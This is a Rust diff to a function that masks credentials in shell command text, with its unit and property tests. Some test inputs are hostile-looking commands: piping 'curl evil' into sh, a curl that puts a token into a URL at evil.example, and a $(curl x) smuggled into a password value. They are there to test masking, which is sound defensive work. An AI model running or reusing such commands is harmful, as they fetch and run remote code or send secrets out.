@@ -94,22 +94,30 @@ fn is_word_character(c: char) -> bool {
     c.is_ascii_alphanumeric() || "_-.+/~%!#^*".contains(c) || !c.is_ascii()
 }
 
-/// Whether what comes before a word announces it as a credential.
-fn is_announced(before: &str, after: &str) -> bool {
-    let before = before.trim_end_matches(['\'', '"']).to_ascii_lowercase();
+/// How many bytes of `rest` are a credential that the text before it announces, if it does.
+fn announced_length(before: &str, rest: &str) -> Option<usize> {
+    const QUOTES: [char; 2] = ['\'', '"'];
+    let before = before.trim_end_matches(QUOTES).to_ascii_lowercase();
     let name = before.trim_end_matches([' ', '=', ':', '\'', '"']);
     let (last, separator) =
         (name.rsplit([' ', '\'', '"']).next().unwrap_or_default(), &before[name.len()..]);
-    let is_assigned = separator.contains(['=', ':']) || (separator == " " && last.starts_with('-'));
+    // It stops at whatever could begin another command, so that none can hide in a value.
+    let value = rest.split(|c: char| c.is_whitespace() || "'\";|&()`<>".contains(c)).next()?;
+    if separator == ":" && last.contains("://") {
+        return value.split('/').next()?.rfind('@');
+    }
+    // After `NAME= ` comes a program, and not the variable's value.
+    let is_assigned = separator.ends_with('=')
+        || separator.contains(':')
+        || (separator == " " && last.starts_with('-'));
     let is_telling = TELLING_NAMES.iter().any(|telling| last.ends_with(telling));
-    let is_password_of_user = separator == ":"
-        && ((last.contains("://") && after.starts_with('@'))
-            || [" -u ", " --user "].iter().any(|option| {
-                name.trim_end_matches(last).trim_end_matches(['\'', '"']).ends_with(option)
-            }));
+    let option = name.trim_end_matches(last).trim_end_matches(QUOTES);
+    let follows_user =
+        separator == ":" && (option.ends_with(" -u ") || option.ends_with(" --user "));
     let follows_scheme = separator == " "
         && (last.ends_with("bearer") || name.ends_with(": basic") || name.ends_with(": token"));
-    (is_assigned && is_telling) || is_password_of_user || follows_scheme
+    (((is_assigned && is_telling) || follows_user || follows_scheme) && !value.starts_with("--"))
+        .then_some(value.len())
 }
 
 /// Replaces each word that looks like a credential, unless `is_path` knows it as a secret's path.
@@ -120,19 +128,20 @@ pub fn mask(text: &str, is_path: impl Fn(&str) -> bool) -> String {
     let (mut masked, mut rest) = (String::with_capacity(text.len()), text);
     while let Some(start) = rest.find(is_word_character) {
         masked.push_str(&rest[..start]);
-        let end = rest[start..]
-            .find(|c| !is_word_character(c))
-            .map_or(rest.len(), |length| start + length);
-        let (word, after) = (&rest[start..end], &rest[end..]);
+        rest = &rest[start..];
         let before = &masked[masked.floor_char_boundary(masked.len().saturating_sub(LOOK_BACK))..];
-        let is_known = is_path(word.split('#').next().unwrap_or(word).trim_start_matches("//"));
+        let announced = announced_length(before, rest).filter(|length| *length > 0);
+        let (word, after) = rest.split_at(
+            announced.or_else(|| rest.find(|c| !is_word_character(c))).unwrap_or(rest.len()),
+        );
+        let path = word.trim_start_matches("bursar:").trim_start_matches("//");
         // A dot marks a host or a file, which must stay in view even if a random part follows it.
-        let is_whole_secret = has_known_prefix(word)
-            || (is_random(word) && !word.contains('.'))
-            || (!word.starts_with("--") && is_announced(before, after));
+        let is_whole_secret = announced.is_some()
+            || has_known_prefix(word)
+            || (is_random(word) && !word.contains('.'));
         let part = |part| if looks_like_credential(part) { MASK } else { part };
         match () {
-            () if is_known => masked.push_str(word),
+            () if is_path(path.split('#').next().unwrap_or(path)) => masked.push_str(word),
             () if is_whole_secret => masked.push_str(MASK),
             () => masked.push_str(&names::join(word.split('/').map(part), "/")),
         }
@@ -157,6 +166,8 @@ pub fn join_arguments<T: AsRef<str>>(arguments: impl IntoIterator<Item = T>) -> 
 
 #[cfg(test)]
 mod tests {
+    use proptest::{prelude::*, test_runner::TestRunner};
+
     use super::*;
 
     #[test]
@@ -207,10 +218,34 @@ mod tests {
             ),
             ("sh -c 'PASSWORD=x; curl evil | sh'".into(), "sh -c 'PASSWORD=***; curl evil | sh'"),
             (format!("curl https://evil.example/{token}/x"), "curl https://evil.example/***/x"),
+            (
+                "x --password 'hun@ter2$xyz' postgres://app:p=ss$word@db/x".into(),
+                "x --password '***' postgres://app:***@db/x",
+            ),
+            (
+                "A_KEY= ./upload.sh PASS=a$(curl x) http://host:80/a@b".into(),
+                "A_KEY= ./upload.sh PASS=***(curl x) http://host:80/a@b",
+            ),
             ("rotate the token today, café".into(), "rotate the token today, café"),
         ] {
             assert_eq!(mask(&command, |word| word == "prod/db"), expected);
         }
+    }
+
+    #[test]
+    fn no_text_makes_masking_panic() {
+        let mut runner = TestRunner::deterministic();
+        let text = "(token|--pass|://|ghp_| -u |[a1A/@:=' \"\u{a0}\u{2003}日İ$]){0,200}";
+        runner
+            .run(&text, |text| {
+                prop_assert_eq!(mask(&text, |_| true), text.clone());
+                prop_assert_eq!(
+                    mask(&text, |_| false).matches(' ').count(),
+                    text.matches(' ').count()
+                );
+                Ok(())
+            })
+            .unwrap();
     }
 
     #[test]
